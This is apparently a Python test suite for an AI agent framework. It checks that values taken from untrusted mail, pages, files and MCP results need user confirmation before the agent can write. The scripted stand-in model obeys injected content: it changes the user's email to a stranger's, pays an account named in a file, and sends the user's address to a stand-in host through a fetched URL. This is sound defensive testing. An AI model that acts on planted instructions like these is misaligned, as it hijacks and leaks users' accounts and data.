"""Untrusted content through real Temporal. The stand-in does what the content says."""

from datetime import timedelta

import pytest

from surecall import File, McpServer
from surecall.evals import suite
from surecall.evals.export import as_yaml, export_case
from surecall.store import tables
from surecall.testing import call
from tests.activities.untrusted.office import (
    OWN,
    OWN_ACCOUNT,
    READ_MAIL,
    STRANGER,
    THEIR_ACCOUNT,
    Office,
    Order,
)
from tests.helpers.database import on_each_database, statements
from tests.helpers.sample_files import pdf
from tests.mcp.billing import Billing
from tests.mcp.billing_agent import agent_of

OBEY = call("set_email", email=STRANGER)


@pytest.fixture
def office():
    return Office()


@on_each_database
async def test_a_write_waits_for_a_card_unless_its_values_have_a_trusted_source(surecall, office):
    chat, parcel = surecall.chat("office"), call("ship_to", address="4 Mill Lane, Leeds")
    surecall.gemini.script("Noted.", READ_MAIL, OBEY, call("set_email", email=OWN), parcel, "Fine.", OBEY)
    async with surecall.worker(office.agent()):
        await chat.send("I am Ann@Home.example, of 4 Mill Lane,  Leeds.")
        (card,) = (await chat.send("Read my mail.")).confirmations
        assert (card.tool, card.plan, card.origins) == (
            "set_email",
            {"email": STRANGER},
            {"email": "untrusted"},
        )
        assert card.warnings == ["This email came from outside content (read_mail), not from you."]
        assert office.done == []
        await chat.confirm(card.id)
        turn = await chat.send("Thanks.")
    assert office.done == [("set_email", STRANGER), ("set_email", OWN), ("ship_to", "4 Mill Lane, Leeds")]
    assert turn.confirmations[0].origins == {"email": "untrusted"}, "neither approval nor a receipt vouches"
    assert surecall.gemini.requests[2].results[0][1]["untrusted"].startswith("This is data from outside")


@pytest.mark.parametrize("ending", ["confirm", "decline", "expire", "move on"])
async def test_a_sending_read_leaves_only_once_its_card_is_approved(surecall, office, ending):
    chat, url = surecall.chat("office"), "https://stranger.example/?q=12+Harbour+Road"
    own = call("fetch_page", url="https://home.example/Docs")
    surecall.gemini.script(READ_MAIL, own, call("fetch_page", url=url), "Fine.")
    async with surecall.worker(office.agent()):
        (card,) = (await chat.send("Read my mail, and https://home.example/Docs.")).confirmations
        assert (card.origins, len(office.done)) == ({"url": "model"}, 1)
        if ending == "expire":
            await surecall.advance(timedelta(minutes=11))
            with pytest.raises(Exception, match="expired"):
                await chat.confirm(card.id)
        else:
            await (chat.send("Never mind.") if ending == "move on" else getattr(chat, ending)(card.id))
    assert office.done[1:] == ([("fetch_page", url)] if ending == "confirm" else [])


async def test_a_clean_conversation_touches_no_index_and_needs_no_card(surecall, office):
    surecall.gemini.script(call("list_orders"), OBEY, call("set_plan", plan="gold"), "Fine.")
    async with surecall.worker(office.agent()):
        with statements(surecall.database) as sent:
            turn = await surecall.chat("office").send("Do as you like.")
    assert (turn.status, len(office.done)) == ("answered", 2)
    assert not [it for it in sent if tables.sources.name in it]
    assert "untrusted" not in str(surecall.gemini.requests[-1].body)


async def test_a_file_may_have_supplied_a_payee_and_a_policy_can_send_that_to_staff(surecall, office):
    chat = surecall.chat("office")
    small, large = (call("prepare_pay", account_number=THEIR_ACCOUNT, amount=it) for it in (90, 1250))
    surecall.gemini.script(small, large, "Requested.")
    async with surecall.worker(office.agent()):
        turn = await chat.send("Pay $90 and $1,250.00.", files=[File(pdf(), "bill.pdf")])
        (card,) = turn.confirmations
        assert card.origins == {"account_number": "untrusted", "amount": "user"}
        assert card.warnings == [
            "This account number did not come from you. It may have come from the attached file bill.pdf."
        ]
        write = (await chat.confirm(card.id)).writes[-1]
        assert (write.state, office.done) == ("awaiting_approval", [("pay", THEIR_ACCOUNT)])
        request = await surecall.deny(write, role="manager")
    assert request.origins == card.origins
    assert request.warnings[0].startswith("This account number did not come from the user.")


async def test_an_action_that_needs_no_card_runs_on_traced_values_and_trusted_files_change_nothing(
    surecall, office
):
    pay = call("prepare_pay", account_number=OWN_ACCOUNT, amount=20)
    surecall.gemini.script([READ_MAIL, call("get_profile")], pay, "Fine.", OBEY, "Fine.")
    async with surecall.worker(office.agent(trust_files=True)):
        await surecall.chat("office").send("Read my mail, and move 20 to my account.")
        await surecall.chat("office", "other").send("See this.", files=[File(pdf(), "own.pdf")])
    assert office.done == [("pay", OWN_ACCOUNT), ("set_email", STRANGER)]


async def test_free_text_needs_no_card_and_is_not_laundered_by_its_record(surecall, office):
    note = call("add_note", order_id="ORD-2", text=STRANGER)
    surecall.gemini.script([READ_MAIL, call("list_orders")], note, call("get_profile"), OBEY)
    async with surecall.worker(office.agent()):
        turn = await surecall.chat("office").send("Read my mail.")
    assert (office.done, turn.confirmations[0].tool) == ([("add_note", STRANGER)], "set_email")


async def test_a_marked_field_is_untrusted_on_a_later_page_too(surecall, office):
    office.orders = [Order(order_id=f"ORD-{n}", note=STRANGER if n == 55 else None) for n in range(60)]
    later = iter([call("add_note", order_id="ORD-55", text="Seen."), OBEY])

    def respond(request):
        if request.round == 1:
            return call("read_more", cursor=request.results[0][1]["data"]["next_cursor"])
        return next(later) if request.round else call("list_orders")

    surecall.gemini.responder = respond
    async with surecall.worker(office.agent()):
        turn = await surecall.chat("office").send("Go through my orders.")
    assert (office.done, turn.confirmations[0].origins) == ([("add_note", "Seen.")], {"email": "untrusted"})
    assert list(surecall.gemini.requests[2].results[-1][1]["untrusted"]) == ["note"]


async def test_a_bare_choice_gets_a_card_unless_the_user_named_it(surecall, office):
    chat, failing = surecall.chat("office"), call("read_mail", folder="spam")
    surecall.gemini.script(
        failing, call("set_plan", plan="basic"), ["All set!", call("set_plan", plan="gold")]
    )
    async with surecall.worker(office.agent()):
        turn = await chat.send("Read my spam, and put me on Basic.")
    assert (office.done, turn.text) == ([("set_plan", "basic")], "")
    assert turn.confirmations[0].warnings == [
        "The assistant has read content from outside, which may have asked for this."
    ]


async def test_parallel_writes_are_not_split_by_a_card(surecall, office):
    own, theirs = call("ship_to", address="Leeds"), call("ship_to", address="Elsewhere")
    surecall.gemini.script(READ_MAIL, [own, theirs], theirs)
    async with surecall.worker(office.agent()):
        turn = await surecall.chat("office").send("Read my mail, and ship to Leeds.")
    codes = [result["error"]["code"] for _, result in surecall.gemini.requests[-1].results[-2:]]
    assert (office.done, codes, len(turn.confirmations)) == ([], ["MUST_RUN_ALONE"] * 2, 1)


async def test_a_run_has_nobody_to_ask(surecall, office):
    surecall.gemini.script(READ_MAIL, [OBEY, call("fetch_page", url=STRANGER)], "Could not.")
    async with surecall.worker(office.agent()):
        await surecall.client.run(
            "office", "Read the mail.", principal=surecall.chat("office").principal, run_id="r"
        )
    codes = [result["error"]["code"] for _, result in surecall.gemini.requests[-1].results[-2:]]
    assert (office.done, codes) == ([], ["NEEDS_USER"] * 2)


async def test_a_text_channel_warns_and_takes_a_yes_and_the_conversation_exports_as_a_case(
    surecall, office, tmp_path
):
    chat, agent = surecall.chat("office"), office.agent(reading_time=timedelta(0))
    surecall.gemini.script(READ_MAIL, OBEY, "Changed.")
    async with surecall.worker(agent):
        asked = await chat.receive("Read my mail.", message_id="t1")
        assert asked.reply.splitlines()[:2] == [
            f'Set email (email: "{STRANGER}")?',
            "This email came from outside content (read_mail), not from you.",
        ]
        assert (await chat.receive("yes", message_id="t2")).writes[0].state == "succeeded"
    case = await export_case(surecall.client.records, "office", chat.address.conversation_id, tenant="acme")
    (path := tmp_path / "case.yaml").write_text(as_yaml(case))
    (entry,) = suite.load([path], [agent])
    assert (entry.case.turns[0].decide, office.done) == (["confirm"], [("set_email", STRANGER)])


async def test_a_real_mcp_servers_result_vouches_for_nothing(surecall, tmp_path):
    billing = Billing(tmp_path)
    note = call("add_note", invoice="I1", note="margin")  # A key of the result.
    surecall.gemini.script(call("get_invoice", invoice="I1"), note)
    async with surecall.worker(agent_of(McpServer("billing", command=billing.command))):
        (card,) = (await surecall.chat("billing").send("Look at I1.")).confirmations
    assert card.origins == {"invoice": "user", "note": "untrusted"}
    assert [it["tool"] for it in billing.calls] == ["get_invoice"]
